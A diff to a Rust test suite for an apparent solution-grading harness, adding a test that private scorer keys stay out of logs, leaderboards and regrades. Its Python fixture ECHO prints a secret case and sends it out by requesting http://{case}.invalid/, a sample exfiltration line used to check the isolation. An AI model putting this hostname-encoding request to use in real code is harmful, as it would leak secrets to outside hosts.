@@ -29,6 +29,8 @@ fn an_entry_has_its_own_score_and_replaces_the_last_which_is_kept() {
     let before = contents(&scene, "board");
     Running::start(submission(&scene, "missing", "a b", &[])).finish().exited(2);
     scene.write("task/evaluator.py", "import no_such_module\n");
+    submit(&scene, "a b", "4", &[]).exited(2);
+    scene.task(json!({"name": "broken"}));
     submit(&scene, "a b", "4", &[]).exited(5);
     assert_eq!(contents(&scene, "board"), before);
 }
@@ -77,13 +79,64 @@ fn private_files_stay_from_an_unsealed_solution_and_out_of_the_record() {
     submit(&scene, "a", "1", &["--require-sealed", "--isolation", "shared"]).exited(2);
     assert!(!scene.path("board").exists());
 
-    let summary = submit(&scene, "a", "run = 1", &["--require-sealed"]).ended("completed", 1);
+    let summary = submit(&scene, "a", "run = 1", &["--require-sealed", "--feedback"]).ended("completed", 1);
     assert_eq!(summary["flags"], json!(["nothing_valid", "not_sealed"]));
     assert_eq!(scene.read("board/task/a/1/confirmation/scorer.log").trim(), "no key");
 
-    let quiet = submit(&scene, "b", "123", &["--no-feedback"]);
+    let quiet = submit(&scene, "b", "123", &[]);
     assert_eq!(quiet.completed("finished")["final_score"], 3.0);
     assert!(contents(&scene, "board/task/a").contains("swordfish"));
     assert!(![contents(&scene, "board/task/b"), quiet.stdout, quiet.stderr].concat().contains("swordfish"));
     verify(&scene, &["board"], 0);
+}
+
+/// An evaluator that hands a private case to the solution, and reports whatever comes back.
+const TRUSTING: &str = "import importlib.util, os
+def evaluate(path):
+    spec = importlib.util.spec_from_file_location('solution', path)
+    solution = importlib.util.module_from_spec(spec)
+    spec.loader.exec_module(solution)
+    answer = solution.solve(open('/eval/key').read() if os.path.exists('/eval/key') else 'public')
+    return {'combined_score': 2, 'feedback': answer, answer: 1, 'length': len(answer) * 1234567}
+";
+
+/// A solution that repeats its case on every channel.
+const ECHO: &str = "import sys, urllib.request
+def solve(case):
+    print(case)
+    print(case, file=sys.stderr)
+    try:
+        urllib.request.urlopen(f'http://{case}.invalid/')
+    except OSError:
+        pass
+    return case
+";
+
+#[test]
+fn what_a_solution_echoes_of_a_private_case_is_kept_only_by_the_users_flag() {
+    let scene = Scene::new();
+    scene.write("task/evaluator.py", TRUSTING);
+    scene.write("task/seed.py", "def solve(case):\n    return 'x'\n");
+    scene.write("task/key", "swordfish");
+    scene.task(json!({"solution": "seed.py", "scorer": {"private": ["key"]}}));
+    // An allowed host gives the solution the proxy, which refuses the name that it makes up.
+    let network = ["--allow-host", "allowed.invalid"];
+    let leaks = |texts: &[&str]| ["swordfish", "11111103"].map(|secret| texts.concat().contains(secret));
+    for (entrant, solution, code) in [("echo", ECHO, 0), ("raise", "def solve(case):\n    raise KeyError(case)\n", 1)] {
+        let entered = submit(&scene, entrant, solution, &network);
+        entered.exited(code);
+        assert_eq!(leaks(&[&contents(&scene, "board"), &entered.stdout, &entered.stderr]), [false; 2]);
+    }
+    assert_eq!(scene.json("board/task/echo/1/run_summary.json")["metrics"], json!({"combined_score": 2.0}));
+
+    submit(&scene, "open", ECHO, &[&network[..], &["--feedback"]].concat()).exited(0);
+    assert_eq!(leaks(&[&contents(&scene, "board/task/open")]), [true; 2]);
+    assert!(scene.read("board/task/open/1/events.jsonl").contains("swordfish.invalid"));
+    verify(&scene, &["board", "--grant", "network"], 0);
+
+    let regraded =
+        scene.call(&["verify", "board", "--grant", "network", "--regrade", "--task", "task", "--out", "new"]);
+    regraded.exited(0);
+    assert_eq!(leaks(&[&contents(&scene, "new"), &regraded.stdout, &regraded.stderr]), [false; 2]);
+    assert_eq!(scene.json("new/task/open/1/run_summary.json")["final_score"], 2.0);
 }
